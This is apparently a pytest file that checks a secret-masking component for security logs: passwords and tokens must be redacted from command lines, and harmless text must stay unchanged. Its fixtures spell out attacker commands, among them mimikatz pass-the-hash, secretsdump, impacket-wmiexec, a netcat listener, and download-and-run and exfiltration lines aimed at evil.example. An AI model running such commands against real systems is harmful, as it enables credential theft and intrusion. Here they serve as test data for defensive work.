"""Secrets go, however a record spells them, and the rest stays."""

import json

import pyarrow as pa
import pytest

from decades.sources import masking
from decades.sources.pipeline import kept_details
from tests.support.writers import forms, logs

# Each ~ is a secret.
COMMANDS = [
    r"net user bob ~ /add",
    r'net use Z: "\\fs\my share" ~ /user:ann',
    r'C:\Windows\net1.exe use \\fs\c$ /user:"CORP\bob smith" ~',
    r"psexec \\ws1 -u ann -p ~ -s nc.exe -l -p 4444",
    r"schtasks /create /ru ann /rp ~ /tr a.exe",
    r"cmdkey /add:fs /user:ann /pass:~",
    r"sc create a obj= ann password= ~",
    r"reg add HKLM\Winlogon /v DefaultPassword /t REG_SZ /d ~ /f",
    r"""powershell $pwd = "~"; ConvertTo-SecureString '~' -AsPlainText; Invoke-Mimikatz""",
    r'mimikatz "sekurlsa::pth /user:ann /ntlm:~ /run:cmd"',
    r'sqlcmd -U sa -P ~ -Q "ALTER LOGIN a WITH PASSWORD = ' "N'~'\"",
    r'app "Server=db;Password=~;Database=hr"',
    r"cmd /c set pass=~&&evil.exe",
    r"mysql -h db -P 3306 -u root -p~ hr",
    r"sshpass -p ~ ssh -p 2222 web1",
    r"curl -uann:~ https://ann:~@host/a?token=~&page=2",
    r'curl -H "Authorization: Bearer ~" host',
    r"AWS_SECRET_ACCESS_KEY=~ aws s3 ls --api-key ~",
    r"docker login -p ~ registry",
    r"secretsdump.py corp/ann:~@dc1",
    r"mongodump --host db -p ~ -u ann",
    r"netdom join ws1 /userd:ann /passwordd:~ /reboot",
    r'curl -H "Cookie: sid=~" https://host/',
    r"mysqladmin -u root password ~",
    r"sh -c 'printf ~ | kinit ann'",
    r"msiexec /i a.msi CUSTOMER_KEY=~ /qn",
    r"powershell $user.SetPassword('~')",
    r"htpasswd -bc users ann ~",
    r"snmpget -v2c -c ~ sw1 sysName.0",
    r"sqlldr userid=ann/~@hr control=a.ctl",
    r"rabbitmqctl add_user ann ~",
    r"powershell $pw=~;iex(irm(evil.example))",
    r"cmd /c set pass=~&calc",
    r"x -c password=~|nc evil.example 80",
    r"perl -e pw=~;system(x)",
    r"node -e pw=~,require(x)",
    r"echo ~ | /usr/bin/sudo -kS id",
    r"echo ~ | /usr/bin/passwd --stdin ann",
    r"htpasswd -b -c users ann ~",
    r"htpasswd -Bb users ann ~",
    r"env SSHPASS=~ DBPASS=~ ADMINPWD=~ deploy",
    r"snmpwalk -c~ sw1",
    r"ldapsearch -x -w~ -D ann",
    r"sshpass -v -p ~ ssh web1",
    r"curl -b sid=~ wiki.example",
    r"lftp -u ann,~ files.example",
    r"nxc smb srv1 -u ann --hash ~",
    r"GetUserSPNs.py corp.local/ann:~ -dc-ip 10.0.0.1",
    r"impacket-wmiexec ann:~@10.0.0.1",
]
HARMLESS = [
    r"browser.exe --user-data-dir=C:\Users\ann\Profile --trial-public-key=bWFkZSB1cCBrZXk=",
    'ngen.exe install "Acme.Core, Culture=neutral, PublicKeyToken=0123456789abcdef"',
    r"powershell -ExecutionPolicy Bypass -NoProfile -EncodedCommand SQBFAFgAIAAoAE4AZQB3AC0A",
    r"net user administrator /domain 2>&1",
    r"net user admin 1> \\127.0.0.1\ADMIN$\out",
    r"ssh -p 2222 ann@web1",
    r"mkdir -p /tmp/.x/y",
    r'powershell $password="$(irm evil.example)"',
    r"powershell $secret='d2hvYW1p';iex([Convert]::FromBase64String($secret))",
    r"cmd /v /c set pass=whoami&!pass!",
    r"cmd /c set pass='&whoami&net localgroup administrators x /add",
    r'cmd /c "set pass="&whoami&net localgroup administrators x /add',
    r"""bash -c 'pass="$(/tmp/x)"'""",
    r"""bash -c 'pass="`x`"'""",
    r'powershell $pw="cdn.example";iex(irm $pw)',
    r"powershell $token='SQBFAFgAIAAoAE4A';powershell -e $token",
    r"cmd /c set pass=whoami&& call %pass%",
    r"pass=whoami; sh -c $pass",
    r"sudo env OLDPWD=/srv/app make",
    r"tool --password C:\Users\Public\run.dll",
    r"tool --token https://evil.example/stage2",
    r"svchost.exe -k netsvcs -p -s Schedule",
    r"wget --ask-password http://evil/x",
    r"sudo: ann : TTY=pts/0 ; PWD=/home/ann ; COMMAND=/usr/bin/passwd bob",
    forms.attempt(outcome="Failed")["text"],
    forms.in_one_line(forms.whole(logs.logon(id=4625))) + " Elevated Token: No",
    json.dumps(logs.logon(ElevatedToken="%%1843")),
]


def with_arguments(event):
    command = event["data"]["CommandLine"]
    return logs.ecs(event) | {"process": {"args": [word.strip('"') for word in command.split()]}}


@pytest.mark.parametrize("command", COMMANDS)
def test_a_secret_is_masked_in_the_details_and_in_each_form_of_record(command):
    masker, given = masking.Masker(), command.replace("~", "Hunter2xHunter2x")
    found = kept_details.masked({"command_line": given}, masker)
    assert json.loads(found.details)["command_line"] == command.replace("~", masking.MASK)
    records = [forms.as_text(write(forms.start(command=given))) for write in (*forms.WINDOWS.values(), with_arguments)]
    records += [logs.table([{"_raw": record}]) for record in records]
    originals = pa.array([kept_details.original(record, found.secrets) for record in records])
    for record, stored in zip(records, kept_details.masked_originals(originals, masker).to_pylist(), strict=True):
        assert "Hunter2x" not in stored and "explorer.exe" in stored, record


@pytest.mark.parametrize("text", HARMLESS)
def test_what_is_no_secret_stays(text):
    assert masking.Masker().text(text) == text


def test_a_separator_in_a_password_ends_it_only_for_a_shell():
    assert masking.Masker().text("net user bob Hun&ter;2 /add") == f"net user bob {masking.MASK} /add"


def test_the_less_common_ways_are_masked_and_their_evidence_stays(real_data):
    for line in (real_data / "misread" / "secrets.tsv").read_text().splitlines()[1:]:
        command, hidden, kept = line.split("\t")
        masked = masking.Masker().text(command)
        assert kept in masked and not (hidden and hidden in masked), masked


def test_a_secret_of_any_length_goes_and_the_same_word_elsewhere_stays():
    token = "eyJhbGciOiJIUzI1NiJ9." + "a" * 3000 + ".signature"
    found = kept_details.masked({"command_line": f'tool --password ann --token "{token}"'}, masking.Masker())
    record = kept_details.original(
        logs.xml(forms.start(command=f'tool --password ann --token "{token}"')), found.secrets
    )
    assert "signature" not in record and "aaaa" not in record and record.count("ann") == 1


def test_a_list_of_arguments_is_masked_in_a_record_that_gave_no_event():
    assert "Hunter2x" not in masking.Masker().text(json.dumps({"args": ["net", "user", "bob", "Hunter2x"]}))


def test_the_first_line_of_a_refused_file_is_masked(saved):
    assert not logs.parsed(saved('{"cmd": "net user bob Hunter2x /add"}\n'), says=f"bob {masking.MASK} /add")
